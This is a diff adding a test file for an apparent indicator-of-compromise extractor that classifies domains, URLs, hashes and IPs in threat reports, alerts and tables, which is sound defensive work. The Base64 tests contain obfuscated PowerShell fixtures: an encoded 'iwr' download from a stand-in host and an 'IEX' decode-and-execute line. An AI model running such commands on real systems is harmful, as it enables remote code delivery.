@@ -1,0 +1,234 @@
+import fc from 'fast-check';
+import { beforeAll, describe, expect, test } from 'vitest';
+import { forShow } from '../../utils/context/sentences';
+import { parseListed } from '../../utils/indicators/listed';
+import { saveList } from '../../utils/lists/store';
+import { workbookOf } from './support/lists';
+import { paragraph, wordOf } from './support/office';
+import { listedIn, ticksInFile, ticksInParts, ticksInPaste } from './support/ticks';
+
+beforeAll(() => saveList({ name: 'Test', enabled: true }, [parseListed('listed.example')]));
+
+const [A, B, C] = ['a1', 'b2', 'c3'].map((pair) => pair.repeat(16));
+const PROSE = 'The loader arrives in an archive and then asks its server for the next stage of the attack.';
+const UNLIKELY = 'more likely a file, code or a version';
+const CUT = 'the text has only a part of it';
+
+const REPORT = `Parcel lures
+By the research team, research@vendor.example
+${PROSE}
+It calls gate[.]kit[.]example, and it poses as the portal of northbank.example for a week.
+The decoy opens the legitimate site docs[.]maker[.]example in a new tab.
+Its archive is made with Packer 6.2.0.1, see https://packer.example/download for that tool.
+It is decrypted with the key ${A}, and drops ${B} from 203.0.113.9.
+An earlier wave, which we covered last year, made use of listed.example and was far smaller.
+A scan is at https://www.virustotal.com/gui/file/${C} since May.
+
+Appendix B: Indicators of compromise
+hxxps://files[.]kit[.]example/a.zip
+hxxps://github[.]com/kit/drop/raw/main/b.exe
+drop[@]gmail[.]com
+plain.kit.example
+198.51.100.0/24
+
+References
+[1] https://blog.other.example/2026/parcel
+other.example`;
+
+describe.each([
+  ['pasted text', ticksInPaste],
+  ['a text file', (text, own) => ticksInFile(text, 'a.txt', own)],
+  [
+    'a saved page',
+    (text, own) => ticksInFile(`<html>${text.replaceAll('<', '&lt;').replace(/.+/g, '<p>$&')}`, 'a.html', own),
+  ],
+])('in %s', (_, ticksIn) => {
+  test('a report ticks its indicators, and says why not the rest', async () => {
+    expect(await ticksIn(REPORT)).toEqual({
+      'gate.kit.example': true,
+      [B]: true,
+      '203.0.113.9': true,
+      'listed.example': true,
+      'https://files.kit.example/a.zip': true,
+      'https://github.com/kit/drop/raw/main/b.exe': true,
+      'drop@gmail.com': true,
+      'plain.kit.example': true,
+      '198.51.100.0/24': true,
+      'research@vendor.example': 'only mentioned',
+      'northbank.example': 'called legitimate',
+      'docs.maker.example': 'called legitimate',
+      '6.2.0.1': 'labelled as something else',
+      [A]: 'labelled as something else',
+      'https://packer.example/download': 'a reference',
+      [`https://www.virustotal.com/gui/file/${C}`]: 'muted',
+      [C]: 'a reference',
+      'https://blog.other.example/2026/parcel': 'a reference',
+      'other.example': 'a reference',
+    });
+  });
+
+  test('a report that defangs nothing is read by its section and its words', async () => {
+    const text = `${PROSE}\nThe implant connects to one.example once a day, as the vendor at two.example has noted.
+It was first described by a team whose long post is on https://three.example/post today.
+IOCs\nfour.example\nhttp://five.example/a\nAbout us\nwww.six.example`;
+    expect(await ticksIn(text)).toMatchObject({
+      'one.example': true,
+      'https://three.example/post': 'a reference',
+      'four.example': true,
+      'http://five.example/a': true,
+      'www.six.example': 'only mentioned',
+    });
+  });
+
+  test('a list is taken as given, defanged or not', async () => {
+    const ticks = await ticksIn('one[.]example\ntwo.example\nhttps://three.example/a\na@four.example\n5.6.7.8');
+    expect(Object.values(ticks)).toEqual(Array(5).fill(true));
+  });
+
+  test("an alert ticks all but the user's own", async () => {
+    const alert = `A user clicked a link that was then found to be malicious, and the mail was removed.
+User: staff@corp.example\nDevice: ws-14.ad.corp.example\nClient IP: 198.51.100.77\nSubnet: 198.51.0.0/16
+Sender: billing@kit.example\nURL: hxxps://pay[.]kit[.]example/in\nRemote IP: 203.0.113.4`;
+    expect(await ticksIn(alert, ['corp.example', '198.51.100.0/24'])).toEqual({
+      'staff@corp.example': 'your own',
+      'ws-14.ad.corp.example': 'your own',
+      '198.51.100.77': 'your own',
+      '198.51.0.0/16': 'your own',
+      'billing@kit.example': true,
+      'https://pay.kit.example/in': true,
+      '203.0.113.4': true,
+    });
+  });
+
+  test.each([
+    ['Get https://cdn.example/…/a.exe now', { 'https://cdn.example/': CUT }],
+    ['Get hxxps://cdn[.]example/<id>/a.exe now', { 'https://cdn.example/': CUT }],
+    ['Get https://cdn.example/u/.../a.zip now', { 'https://cdn.example/u/.../a.zip': CUT }],
+    ['Get https://cdn.example/[random]/a.zip now', { 'https://cdn.example/[random]/a.zip': CUT }],
+    ['get("https://cdn.example/u/" + id) now', { 'https://cdn.example/u/': CUT }],
+    ['Get https://cdn.example/a.php?id=<id> now', { 'https://cdn.example/a.php?id=': true }],
+    ['To login.long-name.co… now', { 'login.long-name.co': CUT }],
+    ['To xxx.xxx.xxx.xxx, 192.0.xxx.xxx and xxxx[.]example', { 'xxxx.example': 'it looks like a placeholder' }],
+    ['hxxp://kit[.]example/downs.exe,file now', { 'http://kit.example/downs.exe': true }],
+    ['hxxp://kit[.]example/i,2,3/a.js now', { 'http://kit.example/i,2,3/a.js': true }],
+  ])('%s', async (text, ticks) => expect(await ticksIn(text)).toEqual(ticks));
+
+  test.each([
+    'Domain: kit.pl now',
+    'Domains\nkit.pl',
+    'It uses the domain kit.pl for that',
+    '{"time":1,"query":"kit.pl","rcode":0}',
+    'client 10.0.0.4#53 (kit.pl): query: kit.pl IN A +',
+    'dnsmasq[7]: query[A] kit.pl from 10.0.0.4',
+    'info: 10.0.0.4 kit.pl. A IN',
+    'time,qname,rcode\n12:00,kit.pl,0',
+    'Type | Value\nDomain | kit.pl',
+  ])('a label settles the name in %j', async (text) => expect((await ticksIn(text))['kit.pl']).toBe(true));
+
+  test('with no label such a name is left out, but not lost', async () => {
+    expect(await ticksIn('It runs setup.py from https://kit.example/a/run.sh\nFile name: photos.zip')).toEqual({
+      'https://kit.example/a/run.sh': true,
+      'setup.py': UNLIKELY,
+      'photos.zip': UNLIKELY,
+    });
+  });
+});
+
+describe('in a table', () => {
+  const cells = (rows, row, cell) => rows.map((each) => row(each.map(cell).join(''))).join('');
+  const FILES = [
+    ['a.xlsx', (rows) => workbookOf({ Data: rows })],
+    ['a.csv', (rows) => rows.map((row) => row.join(',')).join('\r\n')],
+    [
+      'a.html',
+      (rows) =>
+        `<table>${cells(
+          rows,
+          (row) => `<tr>${row}`,
+          (cell) => `<td>${cell}`,
+        )}</table>`,
+    ],
+    [
+      'a.docx',
+      (rows) =>
+        wordOf(
+          `<w:tbl>${cells(
+            rows,
+            (row) => `<w:tr>${row}</w:tr>`,
+            (cell) => `<w:tc>${paragraph(cell)}</w:tc>`,
+          )}</w:tbl>`,
+        ),
+    ],
+  ];
+
+  test.each(FILES)('a column of %s settles its names, far below its header too', async (name, fileOf) => {
+    const names = ['kit.pl', 'kit.rs', 'kit.id', 'kit.zip', ...Array.from({ length: 400 }, (_, at) => `n${at}.pl`)];
+    const ticks = await ticksInFile(fileOf([['File name', 'Domain'], ...names.map((each) => ['run.py', each])]), name);
+    expect(ticks).toEqual({ ...Object.fromEntries(names.map((each) => [each, true])), 'run.py': UNLIKELY });
+  });
+
+  test.each(FILES)('two cells of %s are never one hash', async (name, fileOf) => {
+    expect(await ticksInFile(fileOf([['SHA256'], [A], [B]]), name)).toEqual({ [A]: true, [B]: true });
+  });
+
+  test('a row that is called benign starts unticked', async () => {
+    const ticks = await ticksInFile(`IOC,Verdict\none.example,malicious\ntwo.example,benign`, 'a.csv');
+    expect(ticks).toEqual({ 'one.example': true, 'two.example': 'called legitimate' });
+  });
+});
+
+test("a report's links are references, and a lure's link is its indicator", async () => {
+  const links = ['a', 'b', 'c'].map((path) => ({ target: `https://vendor.example/${path}`, start: 0, end: 3 }));
+  expect(await ticksInParts([{ text: `${PROSE}\nIOCs\nkit[.]example\npress@vendor.example`, links }])).toMatchObject({
+    'kit.example': true,
+    'https://vendor.example/a': 'only a link',
+    'press@vendor.example': "the publisher's own",
+  });
+  expect(await ticksInParts([{ text: 'Open your invoice', links: links.slice(0, 1) }])).toEqual({
+    'https://vendor.example/a': true,
+  });
+});
+
+test('a row shows its sentence, defanged, even if that runs over the lines of a PDF', async () => {
+  const text = `It starts. After a short pause the loader goes on to ask\n\nkit.example and other.example for the next stage. Then it ends.`;
+  const { rows } = await listedIn([{ text }, { text: 'alone.example' }]);
+  expect(rows.map(({ standing }) => forShow(standing.sentence())).filter((_, at) => at !== 1)).toEqual([
+    {
+      before: 'After a short pause the loader goes on to ask ',
+      written: 'kit[.]example',
+      after: ' and other[.]example for the next stage.',
+    },
+    undefined,
+  ]);
+});
+
+test('however the lines of a report are ordered, pasted text and a file have the same rows and ticks', () =>
+  fc.assert(
+    fc.asyncProperty(fc.shuffledSubarray(REPORT.split('\n'), { minLength: 4 }), async (lines) => {
+      const text = lines.join('\n');
+      expect(await ticksInPaste(text)).toEqual(await ticksInFile(text, 'a.txt'));
+    }),
+    { numRuns: 40 },
+  ));
+
+describe('Base64', () => {
+  const encoded = (text, encoding = 'utf8') => Buffer.from(text, encoding).toString('base64');
+  const GZIP = `H4sIAAAAAAAAA${'0tMTk1Lz8jMys7Jz'.repeat(3)}`;
+  const decodingsIn = async (text) => (await listedIn([{ text }])).decodings;
+
+  test('is shown as it was decoded, and its strings are joined', async () => {
+    const script = `iwr ('ht'+'tp://fast-'+'kit.example/a')`;
+    const text = `powershell -enc ${encoded(script, 'utf16le')}`;
+    expect(await ticksInPaste(text)).toEqual({ 'http://fast-kit.example/a': true });
+    expect(await decodingsIn(text)).toEqual([{ text: script, hasUnreadLayer: false }]);
+  });
+
+  test.each([
+    encoded(`IEX (Unzip ([Convert]::FromBase64String('${GZIP}')))`, 'utf16le'),
+    encoded(encoded(encoded(encoded('go to kit.example now')))),
+    encoded('iex ([char]104 + [char]116) now'),
+    `data ${GZIP}`,
+  ])('says that a layer of %s was left unread', async (text) => {
+    expect((await decodingsIn(text)).some(({ hasUnreadLayer }) => hasUnreadLayer)).toBe(true);
+  });
+});
